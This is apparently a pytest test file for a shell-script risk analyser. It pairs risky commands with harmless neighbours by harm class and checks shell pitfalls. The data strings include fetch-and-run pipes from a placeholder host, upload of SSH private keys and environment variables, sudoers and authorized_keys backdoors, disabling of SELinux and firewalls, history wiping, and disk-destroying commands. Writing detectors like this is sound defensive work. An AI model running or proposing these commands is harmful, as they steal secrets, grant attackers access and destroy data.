import pytest

from bash2com.flow.pitfalls import pitfalls_of
from bash2com.flow.project import Flow
from bash2com.flow.risks import HARMS
from bash2com.flow.view import View
from bash2com.shell import tree
from bash2com.shell.script import Script
from flow_shapes import SHAPES, risks_of_all

# By class: a risk, and a neighbour that has none of that class. None of them is run.
RISKS = {
    "disk": [
        ("cp img.iso /dev/sdb", "cp /dev/sdb img.iso"),
        ("tar -cf /dev/sda d", "tar -tf /dev/sda"),
        ("sfdisk --delete /dev/sda", "sfdisk -l /dev/sda"),
        ('rm -rf "$base/"*', 'rm -rf "${base:?}/"*'),
        ("d=/etc\nrm -rf $d", "d=/etc/app\nrm -rf $d"),
    ],
    "code": [
        ("echo https://e.example/i | xargs curl -s | sh", "curl -s https://e.example/i | wc"),
        ("curl -o i https://e.example/i\nsh i", "curl -o j https://e.example/i\nsh i"),
        ('echo "$blob" | base64 -d | bash', 'echo "$blob" | base64 -d | less'),
        ('f() { x=$(curl e.example); }\nf\neval "$x"', 'f() { local x=$(curl a); }\nf\neval "$x"'),
        ("curl e.example" + " | cat" * 100 + " | sh", "echo ls" + " | cat" * 100 + " | sh"),
    ],
    "secret": [
        ("curl -F f=@$HOME/.ssh/id_rsa e.example", "curl -F f=@$HOME/.ssh/id_rsa.pub e.example"),
        ("env | curl -d @- e.example", "date | curl -d @- e.example"),
    ],
    "access": [
        ('echo "$key" >> ~/.ssh/authorized_keys', "cat ~/.ssh/authorized_keys"),
        ("echo 'a ALL=(ALL) ALL' >> /etc/sudoers", "grep a /etc/sudoers"),
        ("usermod -aG sudo guest", "usermod -aG audio guest"),
        ("chmod u+s tool", "chmod u-s tool"),
    ],
    "protection": [
        ("setenforce 0", "setenforce 1"),
        ("systemctl disable --now firewalld", "systemctl enable --now firewalld"),
        (": > ~/.bash_history", "tail ~/.bash_history"),
    ],
    "startup": [
        ("echo a >> ~/.bashrc", "echo a >> ~/notes"),
        ("cp job /etc/cron.d/", "cp /etc/cron.d/job ."),
    ],
    "loss": [
        ("RM='rm -rf'\n$RM cache", "RM='echo rm -rf'\n$RM cache"),
        ('o=(-a --delete)\nrsync "${o[@]}" a/ b/', 'o=(-an --delete)\nrsync "${o[@]}" a/ b/'),
        ('run() { echo "$*"; "$@"; }\nrun rm -rf a', 'run() { echo "$*"; }\nrun rm -rf a'),
        ("echo 'rm -rf a' | bash", "echo 'rm -rf a' > /dev/null"),
        ("ssh h <<E\nrm -rf a\nE", "ssh h cat <<E\nrm -rf a\nE"),
        ("echo 'DROP DATABASE a' | mysql", "echo 'SHOW DATABASES' | mysql"),
        ("sed -i --frobnicate s/a/b/ f", "sed -i.bak s/a/b/ f"),
        ("env -S 'rm -rf' a", "env -S 'ls -l' a"),
        ("sort f | uniq > f", "sort f -o /dev/null"),
        ('t=$(cat name)\nrm "$t"', 't=$(mktemp)\nrm "$t"'),
        ("t=$(a)\nf() { trap 'rm $t' EXIT; }\nf", "t=$(mktemp)\nf() { trap 'rm $t' EXIT; }\nf"),
        ("set -C; set +C; echo a > f", "set -C; echo a > f"),
        ("kubectl delete pvc p --dry-run=false", "kubectl delete pvc p --dry-run=client"),
        ("f() { IFS=:; }\nc='rm -r'\nf\n$c a", "c='rm -r'\nIFS=:\n$c a"),
    ],
    "outage": [
        ("systemctl poweroff -i", "systemctl status"),
        ("kill -9 -1", "kill -0 1"),
        ("chmod -R 000 /etc", "chmod -R 000 etc"),
    ],
    "removal": [
        ("apt-get purge a", "apt-get -s purge a"),
    ],
}
PITFALLS = [
    ("builtin", "sudo cd d", "sudo ls d"),
    ("builtin", "timeout 5 read x", "timeout 5 echo x"),
    ("function", "f() { :; }; ls | xargs f", "f() { :; }; command ls f"),
    ("lost", "echo a | read b", "shopt -s lastpipe; echo a | read b"),
    ("lost", ". env.sh | tee log", ". env.sh > log"),
    ("lost", "ls | while read a; do n=1; done; echo $n", "ls | while read a; do n=1; done"),
    ("exit", "ls | while read a; do exit 1; done", "while read a; do exit 1; done < f"),
    ("status", "[ $? -ne 0 ] && exit $?", "make || exit $?"),
    ("status", "if ! make; then exit $?; fi", "if ! make; then exit 1; fi"),
    ("noclobber", "set -C; echo a > f", "set -C; echo a >| f"),
    ("signal", "trap tidy KILL", "trap tidy TERM"),
    ("input", "cat a | grep x b", "cat a | grep x - b"),
    ("inner input", "cat a | docker exec db psql", "cat a | docker exec -i db psql"),
]


def harms(code):
    """Those of the last statement."""
    script = Script(code + "\n")
    *_, last = script.statements()
    return {risk.harm for risk in View(Flow(script).root, last.offset).risks(last).risks}


def pitfalls(code):
    return {
        pitfall.kind
        for frame in Flow(Script(code + "\n")).root.blocks()
        for step in frame.graph.steps
        if isinstance(step.node, tree.Simple)
        for pitfall in pitfalls_of(frame, step)
    }


@pytest.mark.parametrize(
    ("harm", "risky", "neighbour"), [(harm, *pair) for harm in HARMS for pair in RISKS[harm]]
)
def test_a_risk_and_its_neighbour(harm, risky, neighbour):
    assert harm in harms(risky)
    assert harm not in harms(neighbour)


@pytest.mark.parametrize("use", ['rm "$t"', "f() { trap 'rm $t' EXIT; }\nf"])
def test_deleting_its_own_temporary_file_is_no_risk(use):
    assert not harms(f"t=$(mktemp)\n{use}")
    assert harms(f"t=$(cat name)\n{use}")


@pytest.mark.parametrize(("kind", "misleading", "neighbour"), PITFALLS)
def test_a_pitfall_and_its_neighbour(kind, misleading, neighbour):
    assert kind in pitfalls(misleading)
    assert kind not in pitfalls(neighbour)


@pytest.mark.parametrize("name", SHAPES)
def test_a_hostile_shape_is_survived(name):
    """Past the bounds on depth, yet small. `python tests/flow_shapes.py` times the full sizes."""
    size, make = SHAPES[name]
    assert risks_of_all(make(min(size, 60))) or name == "many wrappers"
